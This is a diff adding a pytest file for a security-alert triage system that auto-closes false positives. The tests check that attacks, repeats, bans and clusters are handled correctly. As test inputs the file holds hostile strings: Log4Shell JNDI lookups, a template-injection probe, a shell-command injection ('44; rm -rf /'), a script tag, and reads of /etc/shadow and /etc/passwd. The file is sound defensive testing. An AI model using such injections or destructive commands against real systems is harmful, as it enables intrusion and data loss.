@@ -1,0 +1,197 @@
+import base64
+import json
+import time
+
+import pytest
+
+from selid.learning.examples import MAX_PAYLOAD_BYTES
+from selid.simulation.traffic import generate
+from selid.v1 import internal_pb2 as pb
+from tests.services.support import backup, history, native, published, reasons, scored, status, verdict
+
+LATER = generate(1500, 2)
+SEARCH = next(a.record for a in LATER if not a.attack and b"R0VUIC9zZWFy" in a.record)
+
+
+def changed(record, old=b"", new=b"", **fields):
+    alert = json.loads(record)
+    payload = base64.b64decode(alert["payload"])
+    assert old in payload
+    return json.dumps(
+        alert | fields | {"payload": base64.b64encode(payload.replace(old, new, 1)).decode()}
+    ).encode()
+
+
+def test_before_any_verdict_everything_is_review_with_no_score(desk):
+    for alert in scored(desk, *(alert.record for alert in LATER[:50])):
+        assert (alert["decision"], alert["score"], alert["model_version"]) == ("review", None, None)
+
+
+def test_a_flood_does_not_close_itself(desk):
+    desk.take_in(backup(number) for number in range(5000))
+    desk.train()
+    assert {alert["decision"] for alert in published(desk)} == {"review"}
+    assert reasons(desk, backup(1)) == ["no_model"]
+
+
+def test_repeats_close_without_a_model_and_only_under_their_rule(quiet):
+    assert reasons(quiet, backup(44), backup(44, rule="2"), backup("44; rm -rf /")) == [
+        "repeat",
+        "no_model",
+        "no_model",
+    ]
+
+
+def test_a_repeat_by_a_first_seen_user_stays_open(quiet):
+    assert reasons(quiet, backup(44, user="mallory")) == ["unfamiliar_entity"]
+
+
+def test_the_model_closes_most_false_positives_and_no_attack(trained):
+    decisions = [alert["decision"] for alert in scored(trained, *(alert.record for alert in LATER))]
+    false = [decision for decision, alert in zip(decisions, LATER, strict=True) if not alert.attack]
+    assert false.count("close") > 0.9 * len(false)
+    assert "close" not in [decision for decision, alert in zip(decisions, LATER, strict=True) if alert.attack]
+
+
+@pytest.mark.parametrize(
+    ("old", "new"),
+    [
+        (b"&page", b"%24%7Bjndi%3Aldap%3A%2F%2Fa%7D&page"),
+        (b"User-Agent: ", b"User-Agent: ${jndi:ldap://a}"),
+        (b"\r\n\r\n", b"\r\n" + b"Host: shop.example\r\n" * 500 + b"Host: {{7*7}}\r\n\r\n"),
+    ],
+)
+def test_a_kind_of_attack_that_was_never_labelled_is_not_closed(trained, old, new):
+    untouched, attacked = scored(trained, SEARCH, changed(SEARCH, old, new))
+    assert untouched["reason"] == "low_score"
+    assert attacked["decision"] != "close"
+
+
+def test_a_payload_past_the_limit_is_not_closed(trained):
+    assert reasons(trained, changed(SEARCH, b"\r\n\r\n", b"\n" * MAX_PAYLOAD_BYTES + b"<script>")) == [
+        "too_large"
+    ]
+
+
+def test_a_rule_with_no_false_positive_verdict_is_not_closed(trained):
+    assert reasons(trained, changed(SEARCH, alert={"signature_id": 7, "severity": 2})) == [
+        "no_false_positive_verdict"
+    ]
+
+
+def test_a_stricter_miss_rate_needs_more_attacks(trained):
+    closed = reasons(trained, *(alert.record for alert in LATER[:200]), max_miss_rate=0.001)
+    assert "low_score" not in closed
+    assert "too_little_evidence" in closed
+
+
+@pytest.mark.parametrize(
+    "settings",
+    [
+        {"closing": False},
+        {"never_close_rules": [1]},
+        {"never_close_rules": "9, native:1"},
+        {"never_close_severities": ["high"]},
+        {"never_close_networks": ["10.0.0.0/8"]},
+    ],
+)
+def test_settings_forbid_closing(desk, settings):
+    desk.label(history(backup(number, severity="high", dest_ip="10.1.1.1")) for number in (11, 22, 33))
+    alert = backup(44, severity="high", dest_ip="10.1.1.1")
+    assert reasons(desk, alert, never_close_rules=["2"], never_close_networks=["10.2.0.0/16"]) == ["repeat"]
+    assert reasons(desk, alert, **settings) == ["forbidden"]
+
+
+def test_an_analysts_ban_holds_until_it_expires_or_is_lifted(quiet):
+    def ban(name, until):
+        return pb.Control(ban=pb.Ban(ban_id=name, detector="native", rule_id="1", until=until))
+
+    quiet.control([ban("past", time.time() - 1)])
+    assert reasons(quiet, backup(44)) == ["repeat"]
+    quiet.control([ban("standing", None)])
+    assert reasons(quiet, backup(44)) == ["forbidden"]
+    quiet.control([pb.Control(lift="standing")])
+    assert reasons(quiet, backup(44)) == ["repeat"]
+
+
+def test_an_exact_repeat_of_an_attack_is_escalated_under_that_rule_with_no_model(desk):
+    desk.label([history(native("cat /etc/shadow", id="1"), "true_positive")])
+    assert reasons(desk, native("cat /etc/shadow", id="2"), native("cat /etc/shadow", rule="2")) == [
+        "known_attack",
+        "no_model",
+    ]
+
+
+def test_a_record_of_several_rules_closes_only_if_each_would(desk):
+    def waf(number, *rules):
+        messages = [{"message": "m", "details": {"ruleId": rule}} for rule in rules]
+        request = {"method": "GET", "uri": f"/items/{number}"}
+        return json.dumps(
+            {"transaction": {"unique_id": str(number), "request": request, "messages": messages}}
+        ).encode()
+
+    desk.label(history(waf(number, "942100", "920100")) for number in (11, 22, 33))
+    alerts = (waf(44, "942100", "920100"), waf(44, "920100"), waf(44, "942100", "930100"))
+    assert reasons(desk, *alerts) == ["repeat", "repeat", "other_rule"]
+
+
+def test_a_host_that_just_escalated_closes_nothing_for_an_hour(desk):
+    desk.label(history(backup(number, host="db")) for number in (11, 22, 33))
+    desk.label([history(native("reverse shell", host="db"), "true_positive")])
+    at = "2026-01-02T{}:00Z".format
+    alerts = [
+        backup(1, host="db", timestamp=at("09:55")),
+        native("reverse shell", host="db", timestamp=at("10:00")),
+        backup(2, host="db", timestamp=at("10:30")),
+        backup(3, host="db", timestamp=at("11:30")),
+    ]
+    expected = ["repeat", "known_attack", "host_escalated", "repeat"]
+    assert reasons(desk, *alerts) == expected
+    desk.take_in(alerts)
+    assert [alert["reason"] for alert in published(desk)] == expected
+    assert reasons(desk, alerts[2]) == ["host_escalated"]  # another process has heard of it too
+
+
+def test_a_benign_positive_speaks_for_its_source_alone(desk):
+    def probe(source, text="GET /etc/passwd", **fields):
+        return native(text, src_ip=source, **fields)
+
+    desk.label([history(probe("10.0.0.9", id="1"), "benign_positive")])
+    alerts = (probe("10.0.0.9"), probe("10.0.0.10"), probe("10.0.0.9", "GET /other"))
+    assert reasons(desk, *alerts) == ["allowed_source", "known_attack", "no_model"]
+    desk.label(history(probe("10.0.0.9", text), "benign_positive") for text in ("GET /a", "GET /b"))
+    assert reasons(desk, *alerts) == ["allowed_source", "known_attack", "allowed_source"]
+    desk.label([history(probe("10.0.0.9", "it was taken over"), "true_positive")])
+    assert "allowed_source" not in reasons(desk, *alerts)
+
+
+def test_a_missed_attack_stops_closing_in_its_cluster_and_revises_its_closures(trained):
+    alerts = [changed(SEARCH, flow_id=number) for number in range(5)]
+    trained.take_in(alerts)
+    closed = published(trained)[-5:]
+    assert {alert["decision"] for alert in closed} == {"close"}
+    trained.label([verdict(alerts[1]), verdict(alerts[0], "true_positive")])
+
+    revisions = [alert for alert in published(trained) if alert.get("revision")]
+    revised = {"decision": "review", "reason": "held", "revision": True}
+    assert [alert | revised in revisions for alert in closed] == [True, False, True, True, True]
+    assert {alert["cluster_id"] for alert in revisions} == {closed[0]["cluster_id"]}
+    neighbour = changed(SEARCH, b"Host: shop.example\r\n", b"Host: shop.example\r\n" * 2)
+    assert reasons(trained, neighbour) == ["held"]
+    assert status(trained).holds == 1
+
+    trained.label([verdict(alerts[0], "true_positive")])
+    assert sum(bool(alert.get("revision")) for alert in published(trained)) == len(revisions)
+    trained.label([verdict(alerts[0], "withdrawn")])
+    assert reasons(trained, neighbour, SEARCH) == ["low_score", "low_score"]
+
+
+def test_a_hold_outlasts_its_clusters_eviction(trained, open_desk):
+    trained.label([history(SEARCH, "true_positive")])
+    trained.release()
+    crowded = open_desk(max_clusters=1)
+    crowded.settle()
+    assert status(crowded).clusters == 0
+    assert reasons(crowded, changed(SEARCH, b"Host: shop.example\r\n", b"Host: shop.example\r\n" * 2)) == [
+        "held"
+    ]
